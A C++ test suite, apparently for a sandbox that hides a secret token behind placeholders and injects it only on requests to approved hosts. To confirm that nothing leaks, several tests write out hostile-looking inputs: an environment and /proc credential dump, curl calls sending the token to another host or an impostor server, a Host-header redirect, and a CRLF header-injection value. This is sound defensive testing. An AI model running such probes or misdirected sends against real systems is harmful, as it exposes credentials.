// A token works without being seen.

#include "network/network.hpp"

namespace devs::test {
namespace {

const std::string value = "made-up-7c1f0e9b2d4a6358";
const Strings secret{"--secret", "TOKEN@" + own};
const std::string send_token = "curl -sS -H \"Authorization: Bearer $TOKEN\" ";
const auto no_value = Not(HasSubstr(value));

class Secrets : public Network {
protected:
    Secrets() {
        env["TOKEN"] = value;
        start_origin(issue_certificate(own + " " + neighbour + " api.anthropic.com"));
    }

    // Runs `script`, whose output must hold the placeholder between `before` and `after`, and never the value.
    void expect_placeholder(const std::string& script, const std::string& before, const std::string& after) {
        const auto outcome = inside(secret, "echo $TOKEN; " + script);
        const auto placeholder = outcome.out.substr(0, outcome.out.find('\n'));
        EXPECT_THAT(outcome, Prints(AllOf(HasSubstr(before + placeholder + after), no_value)));
    }
};

TEST_F(Secrets, HostGetsTheValueWhileTheCommandHasAPlaceholder) {
    const auto script = cat("echo $TOKEN; ", send_token, "-o /dev/null -H \"X-Key: $TOKEN,$TOKEN\" https://", own);
    const auto first = inside(secret, script);
    EXPECT_THAT(first, AllOf(Prints(AllOf(no_value, Not("\n"))), Err("")));
    EXPECT_THAT(origin_log(), AllOf(HasSubstr("Authorization: Bearer " + value + "\r\n"),
                                    HasSubstr(cat("X-Key: ", value, ',', value, "\r\n"))));
    EXPECT_THAT(audit_log().text, no_value);
    EXPECT_NE(inside(secret, script).out, first.out);
}

TEST_F(Secrets, ValueIsNowhereInside) {
    const std::string search = "env; cat /proc/*/environ /proc/*/cmdline 2>/dev/null; grep -rs made-up- ~ /run /tmp";
    EXPECT_THAT(inside(secret, search), Out(AllOf(HasSubstr("TOKEN="), no_value)));
    EXPECT_THAT(inside(secret + Strings{"--env", "TOK*"}, search), Out(AllOf(HasSubstr("TOKEN="), no_value)));
    EXPECT_THAT(inside({"--env", "TOKEN"}, "env"), Out(HasSubstr(value)));
}

TEST_F(Secrets, ValueIsSwappedInsideBasicAuthenticationAndBack) {
    const auto encoded = must("printf user:$TOKEN | base64 -w0");
    EXPECT_THAT(inside(secret, cat("curl -sS -i -u user:$TOKEN https://", own, "/reflect")),
                Prints(AllOf(HasSubstr("<Basic "), Not(HasSubstr(encoded)))));
    EXPECT_THAT(origin_log(), HasSubstr("Authorization: Basic " + encoded + "\r\n"));
}

TEST_F(Secrets, ValueInAReplyIsSwappedBack) {
    expect_placeholder(cat(send_token, "https://", own, "/reflect"), "<Bearer ", ">");
    expect_placeholder(cat(send_token, "-I https://", own, "/reflect"), "X-Seen: Bearer ", "\r\n");
    EXPECT_THAT(outside(cat(send_token, "https://", own, "/reflect")), Prints("<Bearer " + value + ">"));
}

TEST_F(Secrets, ValueSpreadOverChunksOrInATrailerIsSwappedBack) {
    expect_placeholder(cat(send_token, "-i https://", own, "/reflect_slowly"), "<Bearer ", ">");
}

TEST_F(Secrets, CompressionDoesNotCarryTheValueIn) {
    expect_placeholder(cat(send_token, "--compressed https://", own, "/reflect_packed"), "<Bearer ", ">");
    const auto unasked = cat(send_token, "--compressed https://", own, "/reflect_packed?unasked");
    EXPECT_THAT(inside(secret, unasked), Out(no_value));
    EXPECT_THAT(outside(unasked), Out(HasSubstr(value)));
}

TEST_F(Secrets, ValueSpreadOverWebSocketFramesIsSwappedBack) {
    write("upgrade", request("GET /reflect_in_frames", own,
                             {"Upgrade: websocket", "Connection: Upgrade", "Authorization: @"}, false));
    const auto script = cat("sed s/@/$TOKEN/ upgrade | talk.py ", own, ":443 --tls ", own);
    const auto first_fragment = HasSubstr(value.substr(0, value.size() - 5));
    EXPECT_THAT(inside(secret, script),
                Out(AllOf(StartsWith("HTTP/1.1 101"), testing::EndsWith(">"), Not(first_fragment))));
    EXPECT_THAT(outside(script), Out(first_fragment));
}

TEST_F(Secrets, EventStreamFromTheHostIsNotHeldBack) {
    auto client = start_inside(secret, cat(send_token, "-N https://", own, "/events"));
    client.await_output("data: first\n\n");
    release_origin();
    EXPECT_THAT(client.wait(), Prints(HasSubstr("data: second")));
}

TEST_F(Secrets, TargetAndBodyKeepThePlaceholder) {
    expect_placeholder(cat("curl -sS -d body=$TOKEN https://", own, "/$TOKEN?$TOKEN"), "body=", "");
    EXPECT_THAT(origin_log(), AllOf(HasSubstr("POST /"), no_value));
}

TEST_F(Secrets, ValueNeverTravelsInPlainHttp) {
    EXPECT_THAT(inside(secret + allow(own), cat(send_token, "http://", own)), Exits(0));
    EXPECT_THAT(origin_log(), AllOf(HasSubstr("Authorization: Bearer "), no_value));
}

TEST_F(Secrets, PlaceholderSentToAnotherHostIsLeftAndReported) {
    EXPECT_THAT(inside(secret + allow(neighbour + "/*"), cat(send_token, "https://", neighbour)),
                AllOf(Exits(0), Err(AllOf(HasSubstr("TOKEN"), HasSubstr(neighbour)))));
    EXPECT_THAT(origin_log(), AllOf(HasSubstr("Authorization: Bearer "), no_value));
    EXPECT_EQ(audit_log().count("secret_misdirected", {{"host", neighbour}, {"secret", "TOKEN"}}), 1);
}

TEST_F(Secrets, HostHeaderCannotRedirectTheValue) {
    EXPECT_THAT(inside(secret + allow(neighbour), cat(send_token, "-i -H Host:", neighbour, " https://", own)),
                Out(StartsWith("HTTP/1.1 403")));
    EXPECT_THAT(origin_log(), no_value);
}

TEST_F(Secrets, ServerWithABadCertificateNeverGetsTheValue) {
    set_dns_records("impostor.example.net. A " + own_address);
    EXPECT_THAT(inside({"--secret", "TOKEN@impostor.example.net"}, send_token + "-i -k https://impostor.example.net"),
                Out(StartsWith("HTTP/1.1 502")));
    EXPECT_THAT(origin_log(), no_value);
}

TEST_F(Secrets, UnsetVariableStopsTheRun) {
    EXPECT_THAT(inside({"--secret", "ABSENT@" + own}, "touch ran"), AllOf(Exits(125), Err(HasSubstr("ABSENT"))));
    EXPECT_FALSE(fs::exists(project / "ran"));
}

TEST_F(Secrets, ValueCannotAddAHeader) {
    env["TOKEN"] = value + "\r\nX-Added: 1";
    EXPECT_THAT(inside(secret, cat(send_token, "https://", own)),
                AllOf(Exits(125), Err(AllOf(HasSubstr("TOKEN"), no_value))));
}

TEST_F(Secrets, FileOrCommandSuppliesTheValueInTheUsersConfigOnly) {
    env.erase("TOKEN");
    write(home / "token", value + "\r\n");
    const auto script = cat(send_token, "https://", own);
    std::size_t delivered = 0;
    for (const std::string source : {R"(from_file = ["TOKEN=~/token"])", R"(from_command = ["TOKEN=cat ~/token"])"}) {
        const auto settings = cat("[secrets]\nuse = [\"TOKEN@", own, "\"]\n", source, "\n");
        EXPECT_THAT(inside({"--policy", write("policy.toml", settings)}, script), Exits(125));
        const auto config = write(home / ".config/devs-sandbox/config.toml", settings);
        EXPECT_THAT(inside({}, script), Prints(no_value));
        EXPECT_EQ(occurrences(origin_log(), "Bearer " + value + "\r\n"), ++delivered);
        fs::remove(config);
    }
}

TEST_F(Secrets, AgentsPresetKeepsItsKeyOutside) {
    set_dns_records("api.anthropic.com. A " + own_address);
    env["ANTHROPIC_API_KEY"] = value;
    EXPECT_THAT(inside({"--preset", "claude"},
                       "curl -sS -H x-api-key:$ANTHROPIC_API_KEY https://api.anthropic.com; "
                       "echo $ANTHROPIC_API_KEY"),
                Prints(no_value));
    EXPECT_THAT(origin_log(), HasSubstr(value));
}

}  // namespace
}  // namespace devs::test
